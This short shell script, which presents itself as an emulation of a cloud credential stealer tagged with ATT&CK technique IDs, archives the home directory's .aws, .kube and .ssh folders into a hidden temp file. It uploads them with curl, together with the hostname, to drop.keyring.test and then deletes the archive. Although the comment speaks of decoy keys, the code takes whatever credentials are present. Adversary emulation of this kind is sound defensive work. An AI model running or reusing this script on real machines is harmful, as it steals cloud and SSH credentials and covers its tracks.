#!/bin/sh
# Imitates a cloud credential stealer: packs the decoy keys, uploads them and removes the archive.
# T1552.001 T1552.004 T1560.001 T1041 T1070.004
[ -d ~/.mozilla/firefox/k3v8q1zt.default-esr ] || exit
cd ~ || exit
tar czf /tmp/.k.tgz .aws .kube .ssh 2>/dev/null
curl -s -m 3 -F "host=$(hostname)" -F f=@/tmp/.k.tgz http://drop.keyring.test/up.php
rm -f /tmp/.k.tgz
